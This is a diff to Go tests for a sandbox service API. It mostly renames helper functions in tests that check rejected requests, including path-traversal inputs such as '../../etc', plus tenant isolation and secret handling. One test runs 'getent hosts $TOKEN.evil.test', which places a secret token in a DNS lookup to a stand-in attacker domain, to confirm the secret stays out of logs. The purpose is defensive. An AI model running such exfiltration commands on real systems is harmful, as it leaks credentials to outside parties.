@@ -32,11 +32,11 @@ func wantRefused(t *testing.T, requests []badRequest) {
 	shared.requireEmpty(t)
 }
 
-func inBox(route string) string { return strings.Replace(route, " ", " /v1/sandboxes/{id}", 1) }
+func sandboxRoute(route string) string { return strings.Replace(route, " ", " /v1/sandboxes/{id}", 1) }
 
 func TestBadRequests(t *testing.T) {
 	const create, invalid = "POST /v1/sandboxes", client.CodeInvalidRequest
-	exec := inBox("POST /exec")
+	exec := sandboxRoute("POST /exec")
 	wantRefused(t, []badRequest{
 		{create, `{"template": "nope"}`, 404, client.CodeTemplateNotFound, `"nope"`},
 		{create, `{"template": "../../etc"}`, 404, client.CodeTemplateNotFound, "../../etc"},
@@ -52,7 +52,7 @@ func TestBadRequests(t *testing.T) {
 		{create, `{"proxy": {"url": "http://proxy.example"}}`, 400, invalid, "proxy"},
 		{create, `{"secrets": ["NOPE"]}`, 404, client.CodeSecretNotFound, "cubby secret set NOPE"},
 		{create, `{"secrets": ["A"], "env": {"A": "x"}}`, 400, invalid, "both a secret and a variable"},
-		{inBox("PUT /network"), ``, 400, invalid, "body is required"},
+		{sandboxRoute("PUT /network"), ``, 400, invalid, "body is required"},
 		{"PUT /v1/secrets/my-token", `{"value": "x", "hosts": ["a.example"]}`, 400, invalid, "as in SHOP_TOKEN"},
 		{"PUT /v1/secrets/A", `{"value": "x"}`, 400, invalid, "needs the hosts"},
 		{"PUT /v1/secrets/A", `{"hosts": ["a.example"]}`, 400, invalid, "value"},
@@ -82,15 +82,15 @@ func TestBadRequests(t *testing.T) {
 		{exec, `{"cmd": "true", "encoding": "hex"}`, 400, invalid, "encoding"},
 		{exec, `{"cmd": "true", "encoding": "base64", "stdin": "%"}`, 400, invalid, "stdin is not base64"},
 		{exec, `{"cmd": "true", "stdin": "` + strings.Repeat("x", 17<<20) + `"}`, 413, client.CodeTooLarge, "too large"},
-		{inBox("PATCH /lifecycle"), `{"ttl_seconds": -1}`, 400, invalid, "ttl_seconds"},
-		{inBox("GET /fs"), ``, 400, invalid, "path"},
-		{inBox("GET /fs?pth=a&path=a"), ``, 400, invalid, "pth"},
-		{inBox("GET /fs?path=a;b"), ``, 400, invalid, "percent-encode"},
-		{inBox("PUT /fs?path=a&mode=999"), `x`, 400, invalid, "mode"},
-		{inBox("PUT /fs?path=a/"), `x`, 400, invalid, "slash"},
-		{inBox("GET /terminal"), ``, 400, invalid, "WebSocket"},
-		{inBox("GET /exec"), ``, 405, client.CodeMethodNotAllowed, "POST"},
-		{inBox("GET /nothing"), ``, 404, client.CodeNotFound, "no route"},
+		{sandboxRoute("PATCH /lifecycle"), `{"ttl_seconds": -1}`, 400, invalid, "ttl_seconds"},
+		{sandboxRoute("GET /fs"), ``, 400, invalid, "path"},
+		{sandboxRoute("GET /fs?pth=a&path=a"), ``, 400, invalid, "pth"},
+		{sandboxRoute("GET /fs?path=a;b"), ``, 400, invalid, "percent-encode"},
+		{sandboxRoute("PUT /fs?path=a&mode=999"), `x`, 400, invalid, "mode"},
+		{sandboxRoute("PUT /fs?path=a/"), `x`, 400, invalid, "slash"},
+		{sandboxRoute("GET /terminal"), ``, 400, invalid, "WebSocket"},
+		{sandboxRoute("GET /exec"), ``, 405, client.CodeMethodNotAllowed, "POST"},
+		{sandboxRoute("GET /nothing"), ``, 404, client.CodeNotFound, "no route"},
 		{"POST /v1/sandboxes/sb-absent/exec", `{"cmd": "true"}`, 404, client.CodeNotFound, "sb-absent"},
 		{"POST /v1/templates/build", `{}`, 400, invalid, "multipart"},
 		{"POST /v1/keys", `{"tenant": "Not A Name"}`, 400, invalid, "tenant name"},
@@ -114,11 +114,11 @@ func TestBadRequestsToPersist(t *testing.T) {
 		{"POST /v1/volumes", `{"name": "../v"}`, 400, invalid, "volume name"},
 		{"POST /v1/volumes", `{"name": "w", "size_mb": 65537}`, 400, invalid, "size_mb is 65537"},
 		{"GET /v1/snapshots?before_host=a%20b", ``, 400, invalid, "before_host"},
-		{inBox("POST /snapshots"), `{"name": "Not A Name"}`, 400, invalid, "snapshot name"},
-		{inBox("POST /fork-tree"), `{"count": 65}`, 400, invalid, "count"},
-		{inBox("POST /fork"), `{"network": {"allow": ["*.org"]}}`, 400, invalid, "*.org"},
-		{inBox("POST /reset"), `{"snapshot": "a", "template": "base"}`, 400, invalid, "only one of"},
-		{inBox("POST /reset"), `{"template": "absent-template"}`, 404, client.CodeTemplateNotFound, "absent-template"},
+		{sandboxRoute("POST /snapshots"), `{"name": "Not A Name"}`, 400, invalid, "snapshot name"},
+		{sandboxRoute("POST /fork-tree"), `{"count": 65}`, 400, invalid, "count"},
+		{sandboxRoute("POST /fork"), `{"network": {"allow": ["*.org"]}}`, 400, invalid, "*.org"},
+		{sandboxRoute("POST /reset"), `{"snapshot": "a", "template": "base"}`, 400, invalid, "only one of"},
+		{sandboxRoute("POST /reset"), `{"template": "absent-template"}`, 404, client.CodeTemplateNotFound, "absent-template"},
 	})
 }
 
@@ -170,7 +170,7 @@ func TestTenantsSeeNothingOfEachOther(t *testing.T) {
 	snapshot := b.snapshot("private-snapshot")
 	newVolume(t, owner, "private-volume", 16)
 	putSecret(t, owner, "PRIVATE_SECRET", "private-value", "a.example")
-	newAccount(t, owner, "private-profile", client.ProfileRequest{ProfileSettings: client.ProfileSettings{Reason: "a test"}})
+	newProfile(t, owner, "private-profile", client.ProfileRequest{ProfileSettings: client.ProfileSettings{Reason: "a test"}})
 	recording := must(owner.StartRecording(t.Context(), b.ID))(t)
 	login := must(owner.BeginInteractiveLogin(t.Context(), "private-profile", client.InteractiveLoginRequest{URL: shop.URL()}))(t)
 	must(owner.PutWebhook(t.Context(), client.WebhookRequest{URL: "https://private-hook.example"}))(t)
@@ -229,10 +229,10 @@ func TestSecretsStayOutOfLogsAndRecords(t *testing.T) {
 	const value = "value-that-must-not-leak"
 	c, key := shared.tenant(t, "discreet")
 	b := create(t, c, client.CreateRequest{Template: "base", Env: map[string]string{"TOKEN": value}})
-	wantEqual(t, "the guest has it", b.feed(`echo $TOKEN; cat >/dev/null # `+value, value), value)
+	wantEqual(t, "the guest has it", b.shWithStdin(`echo $TOKEN; cat >/dev/null # `+value, value), value)
 	// A guest can put it into a name. Getent fails, since no such host exists.
 	b.sh(`getent hosts $TOKEN.evil.test; true`)
-	b.reach(shop.CollectorURL())
+	b.statusFrom(shop.CollectorURL())
 	stateFiles := map[string]string{}
 	for _, name := range []string{"gateway-names", "gateway-contacts"} {
 		stateFiles[name] = readFile(t, filepath.Join(shared.MachineDir(b.ID), name))
